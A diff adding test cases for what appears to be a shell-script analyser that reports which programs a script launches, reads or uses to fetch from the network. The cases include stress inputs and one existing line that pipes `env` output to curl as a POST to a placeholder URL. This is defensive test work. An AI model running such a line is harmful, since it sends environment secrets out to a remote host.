@@ -48,6 +48,24 @@ testFacts("a.sh", [
   ["takes a function's output", `get() { env; }; curl -d "$(get)" ${URL}`, [
     `${FETCHED} <environment`,
   ]],
+  ["calls a function through a variable", `has() { ls; }; try() { "$@"; }; try has`, [
+    "launch ls",
+    "!launch has",
+  ]],
+  ["leaves messages out of a function's output", `f() { echo oops >&2; echo a; }; cat "$(f)"`, [
+    "read a",
+    "!read oops",
+  ]],
+  [
+    "reads messages and patterns in expansions",
+    `a="\${1:?Usage: $0 \\"<x>\\"}"; b="\${B:-x|y.*z}"; cat f`,
+    ["read f", "!env a"],
+  ],
+  ["gives up on text that it would reread without end", `${"a=(".repeat(6000)}\ncurl ${URL}`, [
+    FETCHED,
+  ]],
+  ["survives a long pipeline", `${"a|".repeat(6000)})\ncurl ${URL}`, [FETCHED]],
+  ["stops unwrapping", `${"sudo ".repeat(500)}ls\ncurl ${URL}`, [FETCHED]],
   ["does not let a function hide a program", `if false; then curl() { :; }; fi; curl ${URL}`, [
     FETCHED,
   ]],
